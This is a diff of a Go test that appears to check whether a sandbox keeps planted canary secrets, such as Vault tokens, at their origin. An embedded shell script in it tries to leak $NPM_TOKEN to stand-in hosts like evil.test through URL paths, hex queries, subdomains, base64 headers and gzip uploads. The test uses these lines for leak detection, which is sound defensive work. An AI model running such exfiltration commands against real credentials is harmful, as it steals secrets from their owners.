@@ -20,12 +20,15 @@ func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
 	pod, forgedPod := p.vault.KubernetesRole("gateway", `"token_ttl": 4, "token_max_ttl": 8`)
 	p.Write("../keys/pod", p.track("the pod's token", pod, "keys/pod", atVault))
 	p.Write("../keys/forged", p.track("a forged token", forgedPod, "keys/forged", atVault))
+	p.receiveWebhooks()
 	p.serve()
 	served := p.startTask("served")
 	p.useBriefLeases(served)
 
 	p.runWithEachLogin()
-	p.checkUse("served", p.as(served, "version=--http1.1\n"+p.ownKeys()+useEverything), "work/served/env")
+	p.checkUse("served", p.as(served, "version=--http1.1\n"+p.ownKeys()+useEverything), "work/served/env", theStore)
+	p.passAnApproval(served)
+	p.checkDebtsAreStored("served")
 	p.noteEverywhereElse()
 	p.outliveTheLogin(served)
 	p.rotateTheCA(served)
@@ -45,9 +48,11 @@ func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
 	if user := lab.UserOf(p.newest("identity/oidc/token/api")); user != "ada" {
 		t.Errorf("the identity token of serve is for %q", user)
 	}
-	if named, all := p.front.Count(namespace+" /v1/"), p.front.Count(""); named != all {
+	// Only the root namespace has a health check.
+	if named, all := p.front.Count(namespace+" /v1/"), p.front.Count("")-p.front.Count("/v1/sys/health"); named != all {
 		t.Errorf("%d of %d calls to Vault name the namespace", named, all)
 	}
+	has(t, p.text(atWebhook), "approval.ask", "approval.use", "secret_in_request", `"task":"boxed"`, `"task":"served"`)
 	p.check(t, planted, "hvs.", "PRIVATE KEY")
 }
 
@@ -84,7 +89,7 @@ get -H "X-Api-Key: $FOREIGN" https://lax.test/foreign
 
 echo "canary: $NPM_TOKEN"
 hex=$(printf %s $NPM_TOKEN | od -An -v -tx1 | tr -d ' \n')
-get https://env.test/$NPM_TOKEN "https://other.test/?$hex" https://$(echo $NPM_TOKEN | cut -c5-28).evil.test/
+get https://env.test/$NPM_TOKEN "https://other.test/?$hex" https://$NPM_TOKEN.evil.test/
 get -H "X-Note: $(printf x%s $NPM_TOKEN | base64)" https://other.test/
 get -d "$NPM_TOKEN" https://other.test/
 echo $NPM_TOKEN | gzip | get -H 'Content-Encoding: gzip' -H 'Content-Type: text/plain' --data-binary @- https://other.test/
@@ -98,8 +103,8 @@ func (p *plot) ownKeys() string {
 }
 
 // checkUse checks that useEverything did, in one task, all that it sets out to.
-// The task's canary belongs in the sandbox, and in the files that export it.
-func (p *plot) checkUse(task, out string, exports ...string) {
+// The task's canary belongs in the sandbox, and in the given files.
+func (p *plot) checkUse(task, out string, homes ...string) {
 	t := p.t
 	shown := map[string]bool{}
 	for _, found := range regexp.MustCompile(`(\w+)\.test ([\w+]+): .{0,3}X{16}`).FindAllStringSubmatch(out, -1) {
@@ -150,7 +155,7 @@ func (p *plot) checkUse(task, out string, exports ...string) {
 	}
 	_, canary, _ := strings.Cut(out, "canary: ")
 	canary, _, _ = strings.Cut(canary, "\n")
-	p.track("the canary of "+task, canary, append(exports, sandbox)...)
+	p.track("the canary of "+task, canary, append(homes, sandbox)...)
 }
 
 // lookAround shows all that a sandbox can read.
